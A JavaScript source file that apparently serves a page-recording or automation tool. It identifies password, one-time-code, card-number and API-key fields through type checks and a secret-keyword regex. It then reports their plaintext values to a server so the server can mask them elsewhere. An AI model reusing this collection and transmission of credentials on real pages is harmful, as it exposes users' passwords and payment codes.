// Which fields hold a secret. `report` tells the server their text, which it masks wherever else it turns up.

const SECRET_PURPOSE = /-password\b|one-time-code|cc-number|cc-csc/;
const SECRET_WORD =
  /\b(pass ?(word|wd|code|phrase)|pwd|pin(?! ?code)|t?otp|cv[cv]|secret|(api|access) (key|token)|(verification|security|recovery|backup|one time|\dfa|mfa) code)\d*\b(?! (hint|question|name))/i;
const TEXT_TYPE = /^(text|password|tel|number|search|email|url|textarea)$/;
const MAX_SECRET_LENGTH = 256;
const MAX_SECRETS = 1000;
const MIN_CODE_BOXES = 4;
const secretFields = new WeakSet();
const formerFields = new WeakMap(); // By their parents.
const heldTexts = new WeakMap();
const secretNames = new Set();
const secretTexts = new Set();

const asWords = (text) => text.replace(/([a-z])([A-Z])/g, "$1 $2").replace(/[\W_]+/g, " ");

function isNamedSecret(field) {
  const labels = [...(field.labels ?? [])].map((label) => label.textContent).filter((text) => text.length <= 40);
  const hints = [field.name, field.id, field.placeholder, field.ariaLabel ?? "", ...labels];
  return hints.some((hint) => SECRET_WORD.test(asWords(hint)) && !/\b(search|e ?mail|user ?name)\b/i.test(hint));
}

// "Show password" may put a new field in the old one's place, or keep a twin beside it.
function standsIn(field) {
  if (field.type !== "text") return false;
  if (secretNames.has(field.name) || secretNames.has(field.id)) return true;
  const isHiddenTwin = (each) => each?.type === "password" && !each.checkVisibility();
  const isForName = /user|mail|login/i.test(`${field.name} ${field.id} ${field.autocomplete}`);
  if (!isForName && [field.previousElementSibling, field.nextElementSibling].some(isHiddenTwin)) return true;
  const former = formerFields.get(field.parentNode);
  if (former && !former.field.isConnected && field.previousElementSibling === former.after) return true;
  return !isForName && secretTexts.has(field.value) && (field.value.length > 3 || Boolean(former));
}

// The boxes of a code that has one for each character.
function codeBoxes(field) {
  if (field.maxLength !== 1) return [];
  const around = [field.parentNode, field.parentNode?.parentNode].filter(Boolean);
  const boxesIn = (parent) => [...parent.querySelectorAll("input[maxlength='1']")];
  return around.map(boxesIn).find((boxes) => boxes.length >= MIN_CODE_BOXES && boxes.length <= 8) ?? [];
}

// A field that was once a secret's stays one.
function isSecretField(field) {
  typesChanged(typeWatcher.takeRecords());
  if (!(field instanceof HTMLElement) || secretFields.has(field)) return secretFields.has(field);
  const isInput = field instanceof HTMLInputElement || field instanceof HTMLTextAreaElement;
  if (isInput ? !TEXT_TYPE.test(field.type) : !field.isContentEditable) return false;
  const isMarked = isInput && (field.type === "password" || SECRET_PURPOSE.test(field.getAttribute("autocomplete")));
  const isLikely = () => isInput && (isNamedSecret(field) || standsIn(field) || codeBoxes(field).length > 0);
  if (isMarked || isLikely() || /disc|circle|square/.test(getComputedStyle(field).webkitTextSecurity)) secretFields.add(field);
  return secretFields.has(field);
}

function noticeText(holder, text) {
  const before = heldTexts.get(holder) ?? "";
  if (text === before || text.length > MAX_SECRET_LENGTH) return;
  heldTexts.set(holder, text);
  if (secretTexts.size >= MAX_SECRETS) secretTexts.clear();
  if (!text) return;
  secretTexts.delete(before);
  secretTexts.add(text);
  report("secret", JSON.stringify([text.toWellFormed(), before.toWellFormed()]));
}

function noticeSecret(field) {
  if (!isSecretField(field)) return false;
  if (field.type === "password") {
    for (const name of [field.name, field.id]) if (name && secretNames.size < MAX_SECRETS) secretNames.add(name);
    if (field.parentNode) formerFields.set(field.parentNode, { field, after: field.previousElementSibling });
  }
  const boxes = codeBoxes(field);
  if (boxes.length) noticeText(boxes[0], boxes.map((box) => box.value).join(""));
  else noticeText(field, field.value ?? field.textContent);
  if (field.defaultValue && !boxes.length) noticeText(field.attributes, field.defaultValue);
  return true;
}

const noticePasswordsIn = (root) => root.querySelectorAll("input[type=password]").forEach(noticeSecret);

function typesChanged(changes) {
  for (const { target, oldValue } of changes) {
    if (oldValue?.toLowerCase() !== "password") continue;
    secretFields.add(target);
    noticeSecret(target);
  }
}

const typeWatcher = new MutationObserver(typesChanged);
typeWatcher.observe(document, { subtree: true, attributeFilter: ["type"], attributeOldValue: true });
